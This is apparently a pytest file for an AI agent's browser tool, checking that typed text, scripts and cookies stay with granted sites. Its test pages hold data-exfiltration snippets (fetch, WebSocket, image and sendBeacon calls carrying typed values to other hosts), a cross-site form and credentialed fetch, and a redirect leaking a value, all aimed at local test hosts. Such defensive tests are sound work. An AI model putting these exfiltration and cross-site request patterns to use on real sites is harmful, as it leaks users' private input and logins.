"""What pages in real Chromium may load, before and after the model has put something into them."""

import base64
import hashlib

import pytest
from cryptography.hazmat.primitives import serialization

from famulus.features.browser import finding, screen
from famulus.journal.audit import Audit
from tests.fakes.chat import Call
from tests.helpers import eventually, slash
from tests.web.test_browser import ref

pytestmark = [pytest.mark.slow, pytest.mark.usefixtures("no_registries")]


@pytest.fixture
async def browse(world, session):
    if missing := finding.missing(world.setup.config()):
        pytest.skip(missing)
    await world.setup.apply(session.engine, agent={"disabled_toolsets": []})
    own = await session.engine.new_session()

    async def call(action, say="Go on.", by=own, **arguments):
        return (await world.turn(by, say, Call(f"browser_{action}", arguments)))[0]

    return call


@pytest.fixture
def secure_site(world, monkeypatch):
    """Chromium has its own list of authorities, so it is told of each site's key."""
    keys, start = [], screen.Door.__init__

    def trusting(door, *arguments):
        start(door, *arguments)
        door.fingerprint = ",".join([door.fingerprint, *keys])

    def make(name):
        site = world.site(name, tls=True)
        key = serialization.load_pem_private_key((world.folder / "site.pem").read_bytes(), None).public_key()
        public = key.public_bytes(serialization.Encoding.DER, serialization.PublicFormat.SubjectPublicKeyInfo)
        keys.append(base64.b64encode(hashlib.sha256(public).digest()).decode())
        return site

    monkeypatch.setattr(screen.Door, "__init__", trusting)
    return make


async def test_what_is_typed_or_scripted_stays_with_the_granted_site(world, session, browse, secure_site):
    shop, pictures, other = secure_site("shop.test"), secure_site("pictures.test"), world.site("other.test")
    shop.pages["/"] = f"""<img src={pictures.url}/logo><iframe src={pictures.url}/frame></iframe>
        <a href={other.url}/result>Result</a><input aria-label=Find oninput="
        fetch('{pictures.url}/post', {{method: 'POST', body: value}});
        new WebSocket('wss://{pictures.place}/socket');
        history.replaceState(0, '', '?' + value);
        for (const url of ['{other.url}/new', '{pictures.url}/?' + value, '{pictures.url}/found'])
            Object.assign(new Image, {{referrerPolicy: 'unsafe-url', src: url}})">"""
    pictures.pages["/frame"] = "<input aria-label=Inner>"
    other.pages["/result"] = f"<h1>Elsewhere</h1><img src={pictures.url}/again>"
    await slash(session, f"/allow host {shop.place}")
    page = await browse("navigate", url=shop.url)
    assert "not granted" in await browse("type", ref=ref(page, "Inner"), text="PRIVATE")
    assert "Filled in" in await browse("type", ref=ref(page, "Find"), text="PRIVATE")
    await eventually(lambda: "/found" in pictures.paths)

    second = await browse("navigate", by=await session.engine.new_session(), url=f"{other.url}/result")
    assert "Elsewhere" in second and "logins are not available" in second
    assert "Elsewhere" in await browse("click", ref=ref(page, "Result"))

    await browse("navigate", url=shop.url)
    script = f"""onpagehide = () => navigator.sendBeacon('{other.url}/parting');
        document.body.innerHTML = `<a href={other.url}/${{'PRIV' + 'ATE'}}>Made</a>`;
        fetch('{pictures.url}/scripted', {{mode: 'no-cors'}}).then(() => 'sent', () => 'stopped')"""
    assert "stopped" in await browse("console", expression=script)
    assert f"{other.url}/PRIVATE" in await browse("snapshot")
    assert "not granted" in await browse("navigate", url=f"{other.url}/PRIVATE")
    assert "not granted" in await browse("navigate", url=f"{other.url}/result#PRIVATE")
    assert "Elsewhere" in await browse("navigate", url=f"{other.url}/result")

    assert set(pictures.paths) == {"/logo", "/frame", "/found", "/again"}
    assert set(other.paths) <= {"/result", "/favicon.ico"}
    assert not any("PRIVATE" in str(visit.headers) for visit in pictures.logins)
    effects = {(each.action, each.outcome) async for each in Audit(session.engine.journal.db).effects()}
    assert {(f"load from {pictures.place}", "ok"), (f"The host {other.place}", "denied")} <= effects


async def test_a_page_cannot_use_another_sites_login_or_a_redirect_that_the_model_wrote(world, browse, secure_site):
    bank, news, other = secure_site("bank.test"), secure_site("news.test"), world.site("other.test")
    bank.pages["/"] = ("In", 200, {"Set-Cookie": "who=ada; SameSite=None; Secure"})
    news.pages["/"] = f"""<form method=post action={bank.url}/pay target=_blank></form><script>
        fetch('{bank.url}/fetch', {{method: 'POST', credentials: 'include', mode: 'no-cors'}})
        .finally(() => {{ document.forms[0].submit(); document.forms[0].target = ''; document.forms[0].submit() }})
        </script>"""
    news.pages["/out"] = ("", 302, {"Location": f"{other.url}/PRIVATE"})
    await browse("navigate", url=bank.url)
    said = await browse("navigate", say=f"Read {news.url}", url=news.url)
    assert "another site's form" in said
    assert [visit.headers["Cookie"] for visit in bank.logins if visit.command == "POST"] == [None]
    assert "not granted" in await browse("navigate", url=f"{news.url}/out?to={other.url}/PRIVATE")
    assert other.paths == []
